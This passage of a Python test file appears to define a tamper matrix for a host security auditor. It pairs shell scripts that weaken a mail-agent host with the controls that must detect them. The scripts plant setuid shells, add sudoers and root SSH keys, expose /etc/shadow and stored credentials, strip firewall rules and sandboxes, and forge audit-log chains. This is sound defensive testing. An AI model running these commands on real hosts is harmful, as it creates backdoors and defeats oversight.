"""The tamper matrix: changes to a provisioned host, each with the control that it must make fail.

The changes of one group do not hide each other, so a normal run makes them together and --full one by one.
"""

from collections.abc import Callable
from dataclasses import dataclass

# Variables and functions for every script. /root/stock is a stock gog that only root can open.
PRELUDE = """
set -e; export DEBIAN_FRONTEND=noninteractive
LANE=sendless-audit-draft; LANE_HOME=/var/lib/sendless/audit/draft; GATE=sendless-assistant-gate
NOTIFIER=sendless-assistant-notify; NOTIFY_UNIT=sendless-notify@assistant.service
RENDERER=sendless-renderer; RENDERER_UNIT=/etc/systemd/system/sendless-renderer.service
ETC=/etc/sendless; UNITS=/etc/systemd/system; LOG=/var/lib/sendless-gate/assistant/activity.sqlite
give_agent() { install -D -o agent -m "$1" "$2" "/home/agent/$3"; }
write() { give_agent 600 /dev/stdin "$1"; }
sql() { python3 -c 'import sqlite3, sys; sqlite3.connect(sys.argv[1]).executescript(sys.argv[2])' "$@"; }
rewrite_log() {  # AGENT OLD NEW: change the entries, and give them a chain that is whole
    python3 - /var/lib/sendless-gate/$1/activity.sqlite "$2" "$3" <<'END'
import hashlib, json, sqlite3, sys
db, digest = sqlite3.connect(sys.argv[1]), "0" * 64
for seq, text in db.execute("SELECT seq, entry FROM entries ORDER BY seq").fetchall():
    text = json.dumps(json.loads(text.replace(*sys.argv[2:])) | {"previous": digest}, separators=(",", ":"))
    digest = hashlib.sha256(text.encode()).hexdigest()
    db.execute("REPLACE INTO entries VALUES (?, ?, ?)", [seq, text, digest])
    db.execute("REPLACE INTO newest VALUES (1, ?, ?)", [seq, digest])
db.commit()
END
}
drop_in() { mkdir -p "$1.d"; printf "$2" > "$1.d/x.conf"; systemctl daemon-reload; }
edit_firewall() { systemctl stop sendless-firewall; nft "$@"; }
package() {  # NAME MODE POSTINST: install a package with one program, /usr/lib/NAME/NAME-helper
    install -D -m $2 /bin/cat /root/$1/usr/lib/$1/$1-helper; echo cap_chown,cap_sys_admin=p > /root/$1/usr/lib/$1/$1.caps
    printf '#!/bin/sh -e\\n%s\\n' "$3" | install -D /dev/stdin /root/$1/DEBIAN/postinst
    printf 'Package: %s\\nVersion: 1\\nArchitecture: all\\nMaintainer: x\\nDescription: x\\n' $1 > /root/$1/DEBIAN/control
    dpkg-deb --build /root/$1; dpkg --install /root/$1.deb
}
caps_package() { package $1 755 "setcap -q - /usr/lib/$1/$1-helper < /usr/lib/$1/$1.caps"; }
renderer_unit() { sed -i "$1" $RENDERER_UNIT; systemctl daemon-reload; systemctl restart $RENDERER; }
renderer_code() { sed -i "$2" /opt/sendless/lib/sendless/host/renderer/$1; systemctl restart $RENDERER; }
EGRESS=sendless-assistant-egress; EGRESS_UNIT=sendless-egress@assistant.service
restart() { systemctl reset-failed; systemctl restart "$@"; }
firewall_rules() { sed -i "$1" $ETC/firewall.nft; restart sendless-firewall 'sendless-egress@*.service'; }
let_out() { firewall_rules "\\$a insert rule inet sendless closed meta skuid ${2:-agent} $1 accept"; }
egress_code() { sed -i "$2" /opt/sendless/lib/sendless/host/egress/$1; restart 'sendless-egress@*.service'; }
hold_key() { printf '{"KEY": "%s"}' $KEY | systemd-creds encrypt --name=keys - $ETC/credentials/assistant.keys.cred; }
key_of() { systemd-creds decrypt --name=keys $ETC/credentials/closed.keys.cred - | grep -oP "$1.: .\\K[\\w:-]+"; }
KEY=sk-made-up-for-this-tamper
PAGE=sendless-page; PASSKEYS=/var/lib/sendless-page/passkeys.sqlite; HELPER_UNIT=sendless-page-helper.service
page_code() { sed -i "$2" /opt/sendless/lib/sendless/host/$1; systemctl stop $PAGE; systemctl start --no-block $PAGE; }
enrol() { sql $PASSKEYS "INSERT INTO passkeys VALUES ('$1', '$2', 'Phone', x'00', 0, 'ops', 1e9, 1e9)"; }
record() { echo "{\\"format\\": 1, \\"time\\": \\"2001-09-09T01:00:00+00:00\\", \\"by\\": \\"ops\\", $1}" >> /var/log/sendless/rotations.jsonl; }
page_key() { systemd-creds decrypt --name=tls $ETC/credentials/page.cred -; }
listen() {  # ADDRESS [OPTION]: a Unix socket that is open to all, and that no program serves
    case $1 in /*) mkdir -p $(dirname $1);; esac
    systemd-run -q systemd-socket-activate $2 --listen=$1 /bin/sleep 600
    until grep -q "$1" /proc/net/unix; do sleep 0.1; done; case $1 in /*) chmod 666 $1;; esac
}
"""
TOKEN = "1//0gExampleExampleExampleExampleExample"
BEARER = "sendless_bearer_" + "0" * 64
SERVE_IN_PLACE = r'\    with connection, suppress(Exception): wire.receive(connection, 0); wire.send(connection, {}, [b"{}"])\n    return None'


@dataclass(frozen=True)
class Tamper:
    control: str
    change: str
    script: str | Callable
    shows: str  # in what the control observed
    outcome: str = "fail"


def gmail_settings(**settings):
    return lambda host: host.lab.google.configure(host.lanes["read"].account, **settings)


T = Tamper
# fmt: off
GROUPS = {
    "programs": [
        T("BIN-01", "A stock gog on the PATH", "install /root/stock /usr/local/bin/gog", "/usr/local/bin/gog"),
        T("BIN-01", "The same, under another name", "install /root/stock /usr/bin/weather", "/usr/bin/weather"),
        T("BIN-01", "A link from the PATH to one", "install /root/stock /srv/g; ln -s /srv/g /usr/bin/tool", "run as /usr/bin/tool"),
        T("BIN-01", "One in a folder that a profile adds to the PATH", "install -D /root/stock /srv/extra/x; echo 'PATH=$PATH:/srv/extra' > /etc/profile.d/x.sh", "/srv/extra/x"),
        T("BIN-02", "One that is only readable, named like a picture", "install -m 644 /root/stock /usr/share/logo.png", "logo.png"),
        T("BIN-02", "One in a hidden folder of the agent's", "give_agent 700 /root/stock .cache/a/b", ".cache/a/b"),
        T("BIN-02", "One in a folder that can be entered and not listed", "install -d -m 711 /srv/blind; install /root/stock /srv/blind/g", "/srv/blind/g"),
        T("BIN-02", "One that only an ACL opens", "install -m 700 /root/stock /srv/acl; setfacl -m u:agent:r /srv/acl", "/srv/acl"),
        T("BIN-02", "A copy of the lanes' own build in /dev/shm", "install /opt/sendless/gog/gog-mail-* /dev/shm/d", "/dev/shm/d"),
        T("BIN-02", "A release archive", "tar -C /root -czf /var/tmp/release.tgz stock", "release.tgz"),
        T("BIN-03", "A sendmail script", "printf '#!/bin/sh\\n' | install /dev/stdin /usr/local/sbin/sendmail", "/usr/local/sbin/sendmail"),
        T("BIN-03", "msmtp, unpacked and renamed", "dpkg-deb -x /srv/apt/msmtp_*.deb /root/m; give_agent 755 /root/m/usr/bin/msmtp helper", "/home/agent/helper"),
        T("BIN-04", "The builds opened to everyone", "chmod -R o+rx /opt/sendless/gog", "/opt/sendless/gog/gog-mail"),
        T("BIN-04", "The send build opened to the other lanes", "chgrp -R sendless-gog /opt/sendless/gog-send", "gog-send/gog-send"),
        T("LOG-04", "A draft's recipient changed, and the chain written anew", "rewrite_log assistant a@example.org b@example.org", "is not the one in the journal"),
        T("REND-02", "The renderer given the host's network", "renderer_unit /^PrivateNetwork/d", "loopback: allowed"),
        T("REND-03", "/dev/shm opened to the renderer", "renderer_unit 's| -/dev/shm||'", "write to /dev/shm: allowed"),
        T("REND-04", "The workers' system call filter taken off", "renderer_code worker.py /install_filter/d", "a worker can signal the server"),
    ],
    "credentials": [
        T("CRED-01", "A GOG_HOME opened", "chmod -R o+rX $LANE_HOME", "audit/draft"),
        T("CRED-01", "A GOG_HOME opened to the gate by an ACL", "setfacl -R -m u:$GATE:rX /var/lib/sendless/audit/read", "audit/read"),
        T("CRED-02", "The stored credentials opened", "chmod -R o+rX $ETC/credentials", "audit-draft.cred"),
        T("CRED-04", "A keyring copied to the agent's home", "cp -r $LANE_HOME/data/keyring /home/agent/old; chown -R agent /home/agent/old", "/home/agent/old"),
        T("CRED-04", "An earlier keyring that has only been closed", "install -D -m 600 /dev/null /home/agent/.config/gogcli/keyring/token", "gogcli/keyring/token"),
        T("CRED-04", "A decrypted credential left in /var/tmp", "systemd-creds decrypt --name= $ETC/credentials/audit-draft.cred - > /var/tmp/debug", "/var/tmp/debug"),
        T("CRED-02", "systemd's host key opened", "chmod o+r /var/lib/systemd/credential.secret", "credential.secret"),
        T("CRED-04", "A keyring's passphrase in a profile", "echo 'export GOG_KEYRING_PASSWORD=hunter2hunter2' | write .profile", ".profile"),
        T("CRED-04", "A token in a running process's environment", f"systemd-run -q --uid=agent -E T={TOKEN} sleep 600", "/environ"),
        T("CRED-05", "An app password in .msmtprc", "printf 'host smtp.gmail.com\\npassword abcdefghijklmnop\\n' | write .msmtprc", ".msmtprc"),
        T("CRED-05", "An SMTP password in .env", "echo SMTP_PASSWORD=abcdefghijklmnop | write project/.env", "project/.env"),
        T("CRED-06", "A service-account key in a GOG_HOME", "echo {} > $LANE_HOME/data/sa-b3Bz.json", "sa-b3Bz.json"),
        T("LOG-01", "A log entry rewritten", """sql $LOG "UPDATE entries SET entry = replace(entry, 'search', 'read') WHERE seq = 1" """, "assistant: entry 1 was altered"),
        T("LOG-03", "A gate's ledger truncated to nothing", ": > /var/lib/sendless-gate/assistant/ledger.sqlite", "assistant/ledger.sqlite is damaged: it is empty"),
        T("LOG-03", "The send lane's ledger deleted", "rm /var/lib/sendless-send/audit/sends.sqlite", "sends.sqlite is damaged: it is missing"),
        T("LOG-03", "A table of the approvals dropped", "sql /var/lib/sendless-gate/far/approvals.sqlite 'DROP TABLE requests'", "its table requests is gone"),
        T("LOG-02", "The gate's state opened", "chmod o+rx /var/lib/sendless-gate/far", "sendless-gate/far"),
        T("REM-03", "A remote agent's token within a local agent's reach", f"echo {BEARER} | write token", "/home/agent/token"),
        T("REM-03", "The token stored beside its hash", f"echo {BEARER} >> $ETC/listeners/far.json", "something else"),
        T("REND-03", "The kit's state shown to the renderer", "renderer_unit 's| /var | /var/tmp |'", "enter /var/lib/sendless-gate: allowed"),
        T("REND-04", "The workers' cap on CPU time taken off", "renderer_code worker.py '/RLIMIT_CPU/s/resource.*/pass/'", "unlimited seconds"),
        T("REND-04", "The workers' cap on memory taken off", "renderer_code worker.py '/RLIMIT_AS/s/resource.*/pass/'", "unlimited bytes"),
    ],
    "privileges": [
        T("PRIV-01", "A login shell for the agent", "usermod -s /bin/bash agent", "login shell /bin/bash"),
        T("PRIV-01", "A password for a lane", "echo $LANE:secret | chpasswd", "not locked"),
        T("PRIV-01", "A second account with the gate's uid", "useradd -o -u $(id -u $GATE) twin", "with twin"),
        T("PRIV-02", "The agent in the group disk", "gpasswd -a agent disk", "disk"),
        T("PRIV-02", "A stranger in the builds' group", "gpasswd -a games sendless-gog", "games is in sendless-gog"),
        T("PRIV-03", "One sudo command for the agent", "echo 'agent ALL=(root) NOPASSWD: /usr/bin/less' > /etc/sudoers.d/x", "/usr/bin/less"),
        T("PRIV-03", "sudo through an alias and a group", "printf 'User_Alias B = %%far\\nB ALL=(ALL) /usr/bin/env\\n' > /etc/sudoers.d/y", "/usr/bin/env"),
        T("PRIV-04", "A setuid shell", "install -m 4755 /bin/dash /usr/local/bin/helper", "/usr/local/bin/helper"),
        T("PRIV-04", "A packaged program made setuid", "chmod u+s /usr/bin/find", "/usr/bin/find"),
        T("PRIV-04", "A program that is setgid to a lane", "install -g $LANE -m 2755 /bin/cat /usr/local/bin/peek", "/usr/local/bin/peek"),
        T("PRIV-04", "A capability on tar", """python3 -c 'import os, struct; os.setxattr("/usr/bin/tar", "security.capability", struct.pack("<5I", 0x2000001, 4, 0, 0, 0))'""", "/usr/bin/tar"),
        T("PRIV-04", "A copy of su under its own name", "install -m 4755 /bin/su /usr/local/bin/su", "/usr/local/bin/su"),
        T("PRIV-04", "One capability more than the package gives", "caps_package more; setcap cap_chown,cap_setuid=p /usr/lib/more/more-helper", "more-helper"),
        T("PRIV-04", "A package's privileged program, changed", "package edit 4755 :; echo >> /usr/lib/edit/edit-helper", "edit-helper"),
        T("PRIV-04", "Setuid by an override that is not the package's", "dpkg-statoverride --add root root 4755 /usr/lib/over/over-helper; package over 755 :", "over-helper"),
        T("PRIV-05", "A default ACL on the credentials' folder", "setfacl -d -m u:agent:r $ETC/credentials", "default:user:agent"),
        T("PRIV-06", "A writable parent of the kit's code", "chmod o+w /opt", "change /opt:"),
        T("PRIV-06", "The gate's rules given to the agent", "chown agent $ETC/agents/assistant/gate.json", "gate.json"),
        T("PRIV-07", "root's cron runs a script of the agent's", "echo : | write job.sh; mkdir -p /etc/cron.d; echo '* * * * * root sh /home/agent/job.sh' > /etc/cron.d/job", "job.sh"),
        T("PRIV-07", "A unit reads its environment from the agent's home", "echo A=1 | write unit.env; printf '[Service]\\nEnvironmentFile=/home/agent/unit.env\\n' > $UNITS/x.service", "unit.env"),
        T("PRIV-07", "A system program that anyone can rewrite", "chmod o+w /usr/bin/sort", "/usr/bin/sort"),
        T("PRIV-08", "An open Docker socket", """python3 -c 'import socket; socket.socket(1).bind("/run/docker.sock")'; chmod 666 /run/docker.sock""", "docker.sock"),
        T("PRIV-08", "The password hashes opened", "chmod o+r /etc/shadow", "/etc/shadow"),
        T("PRIV-09", "An account with no password", "passwd -d ops", "ops has an empty password"),
        T("PRIV-09", "A key of the agent's that logs in as an approver", "ssh-keygen -qN '' -t ed25519 -f /root/k; give_agent 600 /root/k id; install -D /root/k.pub ~alice/.ssh/authorized_keys", "logs in as alice"),
        T("PRIV-09", "A key that sshd accepts from a folder of its own", "ssh-keygen -qN '' -t ed25519 -f /root/s; give_agent 600 /root/s .ssh/id; cp /root/s.pub /etc/ssh/authorized_keys/root", "logs in as root"),
        T("PRIV-10", "A subordinate uid range", "echo agent:200000:65536 >> /etc/subuid", "/etc/subuid"),
        T("PRIV-10", "Lingering", "mkdir -p /var/lib/systemd/linger; touch /var/lib/systemd/linger/agent", "lingering"),
        T("PRIV-10", "A crontab", "install -D /dev/null /var/spool/cron/crontabs/agent", "a crontab"),
        T("LOG-04", "A log's end cut off, with the record of its last entry", "sql $LOG 'DELETE FROM entries WHERE seq > 1; DROP TABLE newest'", "the journal has entry 2"),
        T("SEND-03", "A second account with an approver's uid", "useradd -o -u $(id -u alice) mallory", "as does mallory"),
        T("SEND-03", "One more member among the senders", "gpasswd -a ops sendless-audit-senders", "senders has alice, ops"),
        T("SEND-04", "sudo for an approver", "echo 'alice ALL=(ALL) /usr/bin/vi' > /etc/sudoers.d/z", "it has sudo (ALL) /usr/bin/vi"),
        T("SEND-04", "An approver in the group docker", "groupadd -f docker; gpasswd -a alice docker", "in the group docker"),
        T("SEND-04", "root's cron runs a script of an approver's", "install -o alice /dev/null ~alice/job; mkdir -p /etc/cron.d; echo '@daily root /home/alice/job' > /etc/cron.d/a", "/home/alice/job"),
        T("REND-01", "A stranger among the renderer's callers", "gpasswd -a games sendless-renderer-callers", "games is in"),
        T("REND-02", "Sockets allowed to the renderer", "renderer_code worker.py /install_filter/d; renderer_unit /^RestrictAddressFamilies/d", "a worker can open a Unix socket"),
        T("REND-03", "A folder of its own for the renderer", "install -d /srv/r; install -d -o $RENDERER /srv/r/cache; renderer_unit '/^User=/a ReadWritePaths=/srv/r'", "write to /srv/r/cache: allowed"),
        T("REND-04", "The workers opened to their user", "renderer_code main.py /forbid_inspection/d", "/environ: allowed"),
    ],
    "running": [
        T("NET-01", "The loaded table deleted", "edit_firewall delete table inet sendless", "port 25: ECONNREFUSED"),
        T("NET-02", "A NAT rule from an open port to SMTP", "nft 'add table ip n; add chain ip n o { type nat hook output priority 0; }; add rule ip n o tcp dport 8025 redirect to :25'", "NAT rule"),
        T("NET-04", "A mailer on an unusual port", "cp /usr/bin/python3 /root/exim4; systemd-run -q /root/exim4 -m http.server -b 127.0.0.1 -d /srv 2626; until ss -ltn | grep -q 2626; do sleep 0.1; done", "2626"),
        T("RUN-01", "A drop-in for every lane, under /run", "drop_in /run/systemd/system/sendless-lane@.service '[Service]\\nNice=1\\n'", "drop-ins"),
        T("RUN-01", "A drop-in that empties the self-check", "drop_in $UNITS/sendless-self-check@quick.service '[Service]\\nExecStart=\\nExecStart=true\\n'", "self-check@quick.service has the drop-ins"),
        T("RUN-02", "The self-check's timer stopped", "systemctl stop sendless-self-check@quick.timer", "quick.timer is enabled and inactive"),
        T("RUN-02", "The firewall disabled at boot", "systemctl disable sendless-firewall", "firewall.service is disabled"),
        T("RUN-03", "A process of a lane's user outside its unit", "systemd-run -q --uid=$LANE sleep 600", "outside its unit"),
        T("RUN-03", "A process of the agent's with a group that it should not have", "systemd-run -q --uid=agent -p SupplementaryGroups=adm sleep 600", "has the groups adm"),
        T("RUN-04", "A lane's socket opened", "chmod 666 /run/sendless/lanes/audit-draft.sock", "audit-draft.sock"),
        T("RUN-05", "One agent's gate opened to another", "chmod 666 /run/sendless/gates/far.sock", "gates/far.sock"),
        T("RUN-06", "Rules changed, loaded, and changed back", "sleep 2; touch $ETC/agents/assistant/gate.json", "gate.json was written"),
        T("RUN-07", "A gate's sandbox taken off", "sed -i '/^\\(Protect\\|Private\\|Restrict\\|SystemCall\\|Capability\\)/d' $UNITS/sendless-gate@far.service; systemctl daemon-reload", "gate@far.service scores"),
        T("LOG-01", "The last log entry removed", "sql $LOG 'DELETE FROM entries WHERE seq = (SELECT max(seq) FROM entries)'", "the log was cut"),
        T("LOG-03", "A page of a gate's ledger overwritten", "yes | dd of=/var/lib/sendless-gate/assistant/ledger.sqlite bs=4096 seek=2 count=1 iflag=fullblock conv=notrunc", "assistant/ledger.sqlite is damaged"),
        T("LOG-03", "A gate's state folder emptied", "rm /var/lib/sendless-gate/far/*", "far/ledger.sqlite is damaged: it is missing"),
        T("SEND-01", "The send lane's socket given to the gates", "chgrp sendless-audit-gates /run/sendless/lanes/audit-send.sock", "audit-send.sock"),
        T("SEND-02", "The approvers' socket opened", "chmod 666 /run/sendless/review/assistant.sock", "review/assistant.sock"),
        T("REND-01", "The renderer's socket opened", "chmod 666 /run/sendless/renderer.sock", "agent tried to connect"),
    ],
    "notifier and renderer": [
        T("PRIV-01", "A login shell for a notifier", "usermod -s /bin/sh $NOTIFIER", "notify has the login shell"),
        T("PRIV-03", "sudo to a lane's user for a notifier", 'echo "$NOTIFIER ALL=($LANE) /usr/bin/env" > /etc/sudoers.d/n', "notify has sudo"),
        T("CRED-01", "A GOG_HOME opened to a notifier", "setfacl -R -m u:$NOTIFIER:rX $LANE_HOME", "notify tried to read /var/lib/sendless/audit/draft"),
        T("CRED-02", "The stored credentials opened to a notifier", "setfacl -R -m u:$NOTIFIER:rX $ETC/credentials", "notify tried to read /etc/sendless/credentials"),
        T("BIN-04", "A notifier in the builds' group", "gpasswd -a $NOTIFIER sendless-gog", "notify tried to run"),
        T("RUN-05", "A notifier in the gates' group", "gpasswd -a $NOTIFIER sendless-audit-gates", "notify tried to connect to /run/sendless/lanes"),
        T("RUN-05", "A notifier's socket opened", "chmod 666 /run/sendless/notify/assistant.sock", "agent tried to connect to /run/sendless/notify"),
        T("RUN-03", "A process of a notifier's user outside its unit", "systemd-run -q --uid=$NOTIFIER sleep 600", "notify outside its unit"),
        T("RUN-03", "Another program run as a notifier", "drop_in $UNITS/$NOTIFY_UNIT '[Service]\\nExecStart=\\nExecStart=sleep 600\\n'; systemctl restart $NOTIFY_UNIT", "notify@assistant.service is neither"),
        T("RUN-07", "A notifier's sandbox taken off", "sed -i '/^\\(Protect\\|Private\\|Restrict\\)/d' $UNITS/$NOTIFY_UNIT; systemctl daemon-reload", "notify@assistant.service scores"),
        T("REND-01", "A notifier among the renderer's callers", "gpasswd -a $NOTIFIER sendless-renderer-callers", "notify tried to connect"),
        T("PRIV-01", "A login shell for the renderer", "usermod -s /bin/sh $RENDERER", "renderer has the login shell"),
        T("PRIV-02", "The renderer in the group adm", "gpasswd -a $RENDERER adm", "renderer is in sendless-renderer, adm"),
        T("PRIV-03", "sudo to a lane's user for the renderer", 'echo "$RENDERER ALL=($LANE) /usr/bin/env" > /etc/sudoers.d/r', "renderer has sudo"),
        T("PRIV-06", "The renderer's code given to its user", "chown $RENDERER /opt/sendless/lib/sendless/host/renderer/worker.py", "renderer tried to change"),
        T("CRED-01", "A GOG_HOME opened to the renderer", "setfacl -R -m u:$RENDERER:rX $LANE_HOME", "renderer tried to read /var/lib/sendless/audit/draft"),
        T("CRED-02", "The stored credentials opened to the renderer", "setfacl -R -m u:$RENDERER:rX $ETC/credentials", "renderer tried to read /etc/sendless/credentials"),
        T("BIN-04", "The renderer in the builds' group", "gpasswd -a $RENDERER sendless-gog", "renderer tried to run"),
        T("LOG-02", "A gate's state opened to the renderer", "setfacl -m u:$RENDERER:rx /var/lib/sendless-gate/far", "renderer tried to read"),
        T("RUN-05", "The renderer in the gates' group", "gpasswd -a $RENDERER sendless-audit-gates", "renderer tried to connect to /run/sendless/lanes"),
        T("SEND-01", "The renderer among the senders", "gpasswd -a $RENDERER sendless-audit-senders", "renderer tried to connect"),
        T("SEND-02", "The renderer among the approvers", "gpasswd -a $RENDERER sendless-assistant-review", "renderer tried to connect"),
        T("RUN-03", "A process of the renderer's user outside its unit", "systemd-run -q --uid=$RENDERER sleep 600", "renderer outside its unit"),
        T("RUN-07", "The renderer's sandbox taken off", "sed -i '/^\\(Protect\\|Private\\|Restrict\\|SystemCall\\)/d' $RENDERER_UNIT; systemctl daemon-reload", "renderer.service scores"),
    ],
    "ways out": [
        T("EGR-02", "TCP to loopback let through for a closed agent", "let_out 'ip daddr 127.0.0.1 tcp dport > 1024'", "agent tried TCP to ::ffff:127.0.0.1: connected"),
        T("EGR-02", "IPv6 let through", "let_out 'meta nfproto ipv6'", "TCP to ::1: connected"),
        T("EGR-02", "UDP let through", "let_out 'udp dport > 1024'", "UDP to 127.0.0.1: sent"),
        T("EGR-02", "DNS to systemd-resolved's address let through", "let_out 'ip daddr 127.0.0.53 th dport 53'", "UDP to 127.0.0.53 port 53: sent"),
        T("EGR-02", "Ping let through", "echo 0 65535 > /proc/sys/net/ipv4/ping_group_range; let_out 'ip protocol icmp'", "ICMP to 127.0.0.1: sent"),
        T("EGR-02", "Ping over IPv6 let through", "echo 0 65535 > /proc/sys/net/ipv4/ping_group_range; let_out 'meta l4proto ipv6-icmp'", "ICMP to ::1: sent"),
        T("EGR-02", "The audit's source address allowed to the agent", "firewall_rules 's/ip saddr 127.0.0.1//'", "from 127.0.0.2: connected"),
        T("EGR-03", "One outside address let through", "let_out 'ip daddr 192.0.2.1'", "ip daddr 192.0.2.1 accept"),
        T("EGR-04", "A resolver that the firewall does not know", "listen /run/mDNSResponder", "/run/mDNSResponder: allowed"),
        T("EGR-05", "An unknown daemon's datagram socket", "listen /run/fetcher --datagram", "/run/fetcher: allowed", "warn"),
        T("EGR-05", "An unknown daemon's abstract socket", "listen @fetcher", "@fetcher: allowed", "warn"),
        T("EGR-06", "A key deep in a large file of the agent's", "hold_key; (head -c 3000000 /dev/zero; echo $KEY) | write state.sqlite", "state.sqlite: holds the key KEY"),
        T("EGR-06", "A key in a file that anyone can read", "hold_key; echo $KEY > /var/tmp/notes", "/var/tmp/notes: holds the key KEY"),
        T("EGR-06", "A key in the environment of a process of the agent's", "hold_key; systemd-run -q --uid=agent -E K=$KEY sleep 600", "/environ: holds the key KEY"),
        T("EGR-06", "A key on a command line of root's", "hold_key; systemd-run -q sh -c 'sleep 600; :' $KEY", "/cmdline: holds the key KEY"),
        T("EGR-07", "Tunnels opened to any host", "egress_code tunnel.py 's/if not is_listed.*/if False:/'", "a tunnel to an unlisted host got HTTP 403 address"),
        T("EGR-08", "The egress service's port opened to other users", "firewall_rules '/skuid !=/d'", "far tried TCP"),
        T("NET-02", "The SMTP ports opened to an egress service", "firewall_rules /$EGRESS/d", "no rule stops sendless-assistant-egress"),
        T("CRED-02", "An egress service's stored keys opened", "chmod o+x $ETC/credentials; chmod o+r $ETC/credentials/assistant.keys.cred", "assistant.keys.cred: allowed"),
        T("RUN-05", "The socket for refusals opened", "chmod 666 /run/sendless/refusals/assistant.sock", "agent tried to connect to /run/sendless/refusals"),
        T("RUN-03", "A process of an egress service's user outside its unit", "systemd-run -q --uid=$EGRESS sleep 600", "egress outside its unit"),
    ],
    "the page": [
        T("PAGE-01", "The page's port opened to an open agent, but for 127.0.0.1", """firewall_rules '/"far" fib/s/fib daddr type local/ip daddr 127.0.0.1/'""", "far tried TCP to ::1 port 9443: connected"),
        T("PAGE-01", "The page's port opened to an egress service, but for loopback", 'firewall_rules "/$EGRESS. fib/s/fib daddr type local/ip daddr 127.0.0.0\\/8/"', "egress tried TCP to ::ffff:10."),
        T("PAGE-01", "An agent allowed to answer on the page's port", """firewall_rules '/"agent" tcp sport/d'""", "no rule stops agent from answering on port 9443"),
        T("PAGE-02", "The helper's socket opened", "chmod 666 /run/sendless/page-helper.sock", "agent tried to connect to /run/sendless/page-helper.sock"),
        T("PAGE-02", "An activity reader's socket opened to a notifier", "setfacl -m u:$NOTIFIER:rw /run/sendless/activity/assistant.sock", "notify tried to connect to /run/sendless/activity"),
        T("PAGE-04", "A passkey that nobody was invited to make", "enrol 0000000000aa dana", "0000000000aa of dana, made 2001-09-09T01:46:40Z and last used 2001-09-09T01:46:40Z, has no invitation"),
        T("PAGE-04", "An invitation that no operator made", """sql $PASSKEYS "INSERT INTO invitations VALUES ('ab', 'erin', 'ops', 1e11)" """, "an invitation of erin"),
        T("PAGE-04", "A removed passkey put back", """record '"what": "invite", "name": "finn", "expires": "2001-09-09T02:00:00Z"'; record '"what": "remove-passkey", "name": "finn", "passkey": "0000000000bb"'; enrol 0000000000bb finn""", "was removed, and is back"),
        T("PAGE-05", "A screen shown without signing in", """page_code page/routes.py 's/run = partial(sign_in.show.*/run = lambda _: Response(str(context.config))/'""", "a look at what is waiting shows audit@"),
        T("PAGE-05", "The check of a POST's origin taken out", "page_code page/server.py 's/if request.method not in .*/if False:/'", "a POST from another site got HTTP 200"),
        T("PAGE-05", "Any enrolment given a session", r"""page_code page/screens/sign_in.py '/^def enrol(/a\    return _start_session(visit, Passkey(*"12345678"), "/")'""", "an unsigned enrolment sets a cookie"),
        T("PAGE-05", "Inline script allowed on the page", """page_code page/server.py "s/script-src /&'unsafe-inline' /" """, "script-src 'unsafe-inline'"),
        T("PAGE-05", "Framing of the page allowed", "page_code page/server.py s/DENY/SAMEORIGIN/", "x-frame-options: SAMEORIGIN"),
        T("PAGE-06", "TLS 1.2 allowed on the page", "page_code common/web_server.py s/TLSv1_3/TLSv1_2/", "the page speaks TLSv1.2"),
        T("PAGE-06", "The page's allow list made void", "drop_in $UNITS/$PAGE.socket '[Socket]\\nIPAddressDeny=\\n'", "the page denies no address"),
        T("PAGE-07", "The page's key in another encoding, in a file that anyone can read", "page_key | openssl ec -no_public | install -m 644 /dev/stdin /srv/site.key", "/srv/site.key"),
        T("PAGE-06", "A certificate for another name on the page", "(page_key | openssl pkey; page_key | openssl req -x509 -key /dev/stdin -subj /CN=x) > /root/pair; systemd-creds encrypt --name=tls /root/pair $ETC/credentials/page.cred; restart $PAGE", "is not for page.example.com"),
        T("PAGE-03", "The passkeys opened to a gate", "setfacl -R -m u:$GATE:rwX /var/lib/sendless-page", "gate tried to change /var/lib/sendless-page/passkeys.sqlite: allowed"),
        T("CRED-02", "The page's stored key opened", "chmod o+x $ETC/credentials; chmod o+r $ETC/credentials/page.cred", "page.cred: allowed"),
        T("RUN-03", "A capability for the page's helper", "drop_in $UNITS/$HELPER_UNIT '[Service]\\nCapabilityBoundingSet=CAP_DAC_OVERRIDE\\n'; restart $HELPER_UNIT", "page-helper.service has the capabilities 0x2"),
        T("RUN-03", "An activity reader given the host's network", "sed -i /^PrivateNetwork/d $UNITS/sendless-activity@assistant.service; systemctl daemon-reload; restart sendless-activity@assistant", "activity@assistant.service is a reader of activity, and has a network"),
        T("RUN-05", "The page in the gates' group", "gpasswd -a $PAGE sendless-audit-gates", "page tried to connect to /run/sendless/lanes/audit-read"),
        T("RUN-07", "The sandbox taken off the page's helper", "sed -i '/^\\(Protect\\|Private\\|Restrict\\|SystemCall\\)/d' $UNITS/$HELPER_UNIT; systemctl daemon-reload", "page-helper.service scores"),
    ],
    "an open network": [
        T("EGR-03", "The final reject taken out of the chain", "firewall_rules '/closed.*reject/d'", "lacks the rule"),
        T("CRED-03", "An egress service run as the agent's user", "drop_in $UNITS/$EGRESS_UNIT \"[Service]\\nUser=agent\\nGroup=$EGRESS\\n\"; restart $EGRESS_UNIT", "agent tried to signal"),
        T("EGR-04", "The ACL taken off D-Bus", "sed -i s/--closed/--open/ $UNITS/sendless-firewall.service; systemctl daemon-reload; restart sendless-firewall", "/run/dbus/system_bus_socket: allowed"),
        T("EGR-01", "A network opened in the site", lambda host: host.open_network("far"), "the network of far is open", "warn"),
        T("PAGE-08", "A page that has left the site, and not the host", lambda host: host.drop_page(), "the active unit sendless-page.socket"),
    ],
    "files": [
        T("NET-03", "The metadata rule taken out", "edit_firewall flush table inet sendless; grep -v daddr $ETC/firewall.nft | nft -f -", "169.254.169.254"),
        T("NET-02", "An accept rule ahead of the block", "edit_firewall insert rule inet sendless output ip daddr 192.0.2.1 accept", "does something else"),
        T("KIT-02", "The gate's rules edited", "sed -i 's/\"ask\"/\"deny\"/' $ETC/agents/assistant/gate.json", "gate.json has digest"),
        T("KIT-02", "A line added to the lane's code", "echo '#' >> /opt/sendless/lib/sendless/host/lane/gog.py", "lane/gog.py has digest"),
        T("KIT-02", "The apt hook removed", "rm /etc/apt/apt.conf.d/90sendless", "90sendless is missing"),
        T("KIT-03", "A lane's config opened", "chmod 644 $ETC/lanes/audit-read/lane.json", "lane.json is file"),
        T("KIT-04", "A module added beside the kit's code", "touch /opt/sendless/lib/json.py", "json.py"),
        T("KIT-04", "A retired lane's credential left behind", "cp -p $ETC/credentials/audit-read.cred $ETC/credentials/old.cred", "old.cred"),
        T("KIT-05", "One of the gate's libraries edited", "echo '#' >> /opt/sendless/vendor/mcp/__init__.py", "mcp/__init__.py"),
